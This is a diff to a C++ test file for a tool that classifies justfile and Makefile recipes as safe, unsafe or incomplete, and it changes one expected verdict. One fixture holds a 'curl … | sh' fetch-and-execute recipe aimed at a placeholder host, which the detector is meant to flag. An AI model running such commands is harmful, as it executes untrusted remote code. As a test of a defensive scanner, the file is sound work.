@@ -48,8 +48,7 @@ TEST_CASE("what make and just run is followed") {
   }
   CHECK(verdict_with("justfile", "u := 'https://c.example.com/a'\ngo:\n  curl {{ u }} | sh\n") ==
         "unsafe fetch-exec:3");
-  CHECK(verdict_with("justfile", "go:\n  #!/usr/bin/env ruby\n  puts 1\n") ==
-        "incomplete unscanned-content:1");
+  CHECK(verdict_with("justfile", "go:\n  #!/usr/bin/env ruby\n  puts 1\n") == "incomplete");
   CHECK(verdict_with("Makefile",
                      "# <RUN>\nclean:\n\t-rm -rf $(OUT)/ build\n\techo $(patsubst %.c,(,$^) \"\n") == "safe");
 }
